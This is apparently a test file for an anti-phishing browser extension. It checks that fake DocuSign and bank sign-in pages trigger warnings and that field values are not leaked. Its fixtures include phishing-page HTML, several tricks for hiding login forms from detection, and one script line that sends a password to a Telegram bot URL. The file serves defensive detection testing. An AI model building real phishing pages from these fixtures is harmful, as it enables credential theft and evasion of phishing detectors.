import { describe, expect, test } from 'vitest';
import { findQuestion } from '../guard/question.ts';
import { BROWSERS } from '../harness/session.ts';
import { freshHonestUrl, WHITELISTED } from '../harness/sites.ts';
import { until } from '../harness/until.ts';
import { useSession } from '../harness/use-session.ts';
import { openPopup } from '../pages/page-actions.ts';

const PASSWORD = '<form><input id="mail" type="email"><input id="secret" type="password"></form>';
const BRAND = '<!doctype html><title>DocuSign Login</title><body><p>© 2026 DocuSign, Inc.</p>';
const FAKE = BRAND + PASSWORD;
const DOUBTFUL = `<!doctype html><title>Portal</title>${PASSWORD}<p>© 2026 DocuSign, Inc.</p>`;
const SHADOWED = `hidden firstChild lastChild nextSibling nodeType localName parentElement getAttribute querySelector
  querySelectorAll contentEditable shadowRoot documentElement designMode activeElement body getElementById`.split(
  /\s+/,
);
const named = (tag) => SHADOWED.map((name) => `<${tag} name=${name}>`).join('');
const SHADOWING = `${named('img')}${PASSWORD.replace('<form>', `<form>${named('input type=hidden')}`)}`;
const STEP = '<input id="mail" type="email"><button id="next">Next</button>';

describe.each(BROWSERS)('the page check in %s', (name) => {
  const session = useSession(name, { allowPrivate: true });

  function serve(html, url = `${freshHonestUrl()}portal/`) {
    session.web.route(url, html);
    return url;
  }

  const judged = async (url) => session.ask('judgeTab', { tabId: await session.tabId(url) });
  const untilJudged = (url, holds) => until('the page’s verdict', async () => holds(await judged(url)));
  const untilDoubted = (url) => untilJudged(url, ({ verdict, layer }) => verdict === 'caution' && layer === 'page');

  async function hasReader(url) {
    const inPage = async (tabId) =>
      (
        await chrome.scripting.executeScript({
          target: { tabId, allFrames: true },
          func: () => 'phishMatchReader' in globalThis,
        })
      ).some(({ result }) => result);
    return session.inExtension(inPage, await session.tabId(url));
  }

  test('replaces a false sign-in with the warning, each time, and leaves the site around it alone', async () => {
    const url = serve(FAKE);
    const tab = await session.follow(url);
    expect(await tab.waitForWarning()).toBe(url);
    const site = new URL(url).hostname.replace('www.', '');
    expect(await tab.text('h1')).toBe(`This page calls itself DocuSign, but it is on ${site}`);
    expect(await tab.text('#go-to-target')).toContain('docusign.com');
    expect(await tab.text('main')).not.toContain('before');
    if (tab.playwright) expect(await (await openPopup(session, tab)).text('.verdict')).toContain('DocuSign');

    await (await session.follow(url)).waitForWarning();
    expect(session.web.requestsFor(url)).toHaveLength(2);
    await (await session.follow(new URL('/', url).href)).waitFor('#site');
  });

  test('after going on, the page stays and the guard asks', async () => {
    const url = serve(FAKE);
    const tab = await session.follow(url);
    await tab.waitForWarning();
    await session.stopWorker();
    await tab.click('#go-on');
    await tab.waitForUrl(url);
    await untilJudged(url, ({ verdict, page }) => verdict === 'caution' && page);
    await tab.click('#secret');
    expect(await (await findQuestion(session)).text('main')).toContain('DocuSign');
  });

  test('a doubt outlasts the worker, arms the guard, and ends with the page', async () => {
    const url = serve(DOUBTFUL);
    const tab = await session.open(url);
    await untilDoubted(url);
    await session.stopWorker();
    expect(await judged(url)).toMatchObject({ verdict: 'caution', target: 'docusign.com' });
    if (tab.playwright) expect(await (await openPopup(session, tab)).text('.verdict')).toContain('DocuSign');
    await tab.click('#secret');
    expect(await (await findQuestion(session)).text('main')).toContain('Its copyright line names DocuSign.');
    const home = new URL('/home', url).href;
    await tab.goto(home);
    await untilJudged(home, ({ verdict }) => verdict === 'allow');
  });

  const draw = (script) =>
    `${BRAND}<button id="go">Open</button><div id="box"></div><script>go.onclick = () => { ${script} }</script>`;
  test.each([
    ['drawn late', draw(`box.innerHTML = '${PASSWORD}'`)],
    ['in a closed shadow root', draw(`box.attachShadow({ mode: 'closed' }).innerHTML = '${PASSWORD}'`)],
    ['written over the document', draw(`document.open(); document.write('${FAKE}'); document.close()`)],
    [
      'in a frame with no address',
      draw(`box.append(Object.assign(document.createElement('iframe'), { srcdoc: '${PASSWORD}' }))`),
    ],
    ['whose names hide the properties of the form and of the document', draw(`box.innerHTML = '${SHADOWING}'`)],
    [
      'whose field is masked by a font',
      draw(`box.innerHTML = '<input class=f><style>.f{font-family:dotsfont}</style>'`),
    ],
    ['among 50,000 elements', draw(`const pad = '<i>.</i>'.repeat(25000); box.innerHTML = pad + '${PASSWORD}' + pad`)],
  ])('finds a form %s', async (_, html) => {
    const url = serve(html);
    const tab = await session.open(url);
    await untilJudged(url, ({ verdict, page }) => verdict === 'allow' && page);
    await tab.click('#go');
    expect(await tab.waitForWarning()).toBe(url);
  });

  test('doubts a kit of a lesser bank, whose names the worker loads only then', async () => {
    const form = PASSWORD.replace('<form>', '<form action="a.php">');
    const url = serve(`<title>First Financial Bank</title>${form}<p>© 2026 First Financial Bank</p>`);
    await session.open(url);
    await untilDoubted(url);
  });

  test('finds a bot in the page’s own script', async () => {
    const script =
      '<script>const send = () => fetch("https://api.telegram.org/bot1:a/sendMessage?text=" + password)</script>';
    const url = serve(`<title>Webmail Login</title>${PASSWORD}${script}`);
    const tab = await session.follow(url);
    await tab.waitForWarning();
    expect(await tab.text('main')).toContain('api.telegram.org');
  });

  test('finds a form in another site’s frame', async () => {
    const url = serve(`${BRAND}<iframe src="${serve(PASSWORD)}"></iframe>`);
    expect(await (await session.follow(url)).waitForWarning()).toBe(url);
  });

  test('a false sign-in in a frame is taken from an honest page, which stays', async () => {
    const url = serve(`<title>Our choir</title><h1 id="site">Our choir</h1><iframe src="${serve(FAKE)}"></iframe>`);
    const tab = await session.open(url);
    const framesOf = (tabId) => chrome.webNavigation.getAllFrames({ tabId });
    const tabId = await session.tabId(url);
    // Each browser hides an extension's frame from one of the two.
    const frameUrls = async () =>
      tab.playwright?.frames().map((frame) => frame.url()) ??
      (await session.inExtension(framesOf, tabId)).map((frame) => frame.url);
    await expect.poll(frameUrls).toContainEqual(expect.stringContaining('/warning.html'));
    expect(await tab.url()).toBe(url);
  });

  test('carries the brand from the first step of a sign-in to the second', async () => {
    const first = serve(`${BRAND}<form action="two">${STEP}</form>`);
    const second = serve(`<title>Step 2</title>${PASSWORD}`, `${first}two`);
    const tab = await session.open(first);
    await untilJudged(first, ({ verdict, page }) => verdict === 'allow' && page);
    await tab.click('#next');
    await tab.waitForUrl(second);
    await untilDoubted(second);
  });

  test('puts no reader in a trusted site or its frames, nor anywhere when switched off', async () => {
    const trusted = serve(`${FAKE}<iframe src="${serve(FAKE)}"></iframe>`, `${WHITELISTED}docusign`);
    await session.open(trusted);
    await session.ask('changeSettings', { layers: { page: false } });
    const unread = serve(FAKE);
    await session.open(unread);
    // The background must have heard of this page before the check is on again.
    const statusOf = async (tabId) => (await chrome.tabs.get(tabId)).status;
    await expect.poll(async () => session.inExtension(statusOf, await session.tabId(unread))).toBe('complete');
    await untilJudged(unread, ({ verdict }) => verdict === 'allow');
    expect(await hasReader(unread)).toBe(false);
    await session.ask('resetSettings', null);
    const read = serve(`<title>Notes</title>${PASSWORD}`);
    await session.open(read);
    await until('the reader', () => hasReader(read));
    expect(await hasReader(trusted)).toBe(false);
  });

  test('sends no field’s value, reads an endlessly changing page seldom, and refuses forged facts', async () => {
    await session.inExtension(() => {
      globalThis.reports = [];
      chrome.runtime.onMessage.addListener((message) => void (message.name === 'reportPage' && reports.push(message)));
    });
    const boxes = '<textarea id="note">hunter2</textarea><div contenteditable>hunter2</div><input value="hunter2">';
    const ticker = '<p id="tick">0</p><script>setInterval(() => tick.textContent++, 4)</script>';
    const url = serve(`<title>Notes</title>${PASSWORD}${boxes}${ticker}`);
    const tab = await session.open(url);
    await tab.type('#secret', 'hunter2');
    await tab.click('#note');
    await until('300 changes', async () => Number(await tab.text('#tick')) > 300);
    const reports = await session.inExtension(() => globalThis.reports);
    expect(reports.length).toBeGreaterThan(1);
    expect(reports.length).toBeLessThan(Number(await tab.text('#tick')) / 10);
    expect(JSON.stringify(reports)).not.toContain('hunter2');

    const forge = async ({ tabId, input }) => {
      const func = (sent) => chrome.runtime.sendMessage({ name: 'reportPage', input: sent });
      return (await chrome.scripting.executeScript({ target: { tabId }, func, args: [input] }))[0].result;
    };
    const facts = { ...reports.at(-1).input.facts, title: 'DocuSign '.repeat(10_000) };
    for (const input of [{ facts }, { facts: 7 }, 'facts']) {
      expect(await session.inExtension(forge, { tabId: await session.tabId(url), input })).toMatchObject({
        output: { isOver: true },
      });
    }
    expect(await judged(url)).toMatchObject({ verdict: 'allow' });
  });

  test('a private window gets the warning and leaves nothing on disk', async () => {
    const url = serve(FAKE);
    const tab = await session.openPrivate(url);
    await tab.waitForWarning();
    expect(await tab.text('h1')).toContain('DocuSign');
    const stored = await session.inExtension(() => chrome.storage.local.get());
    expect(JSON.stringify(stored)).not.toContain(new URL(url).hostname.replace('www.', ''));
  });
});
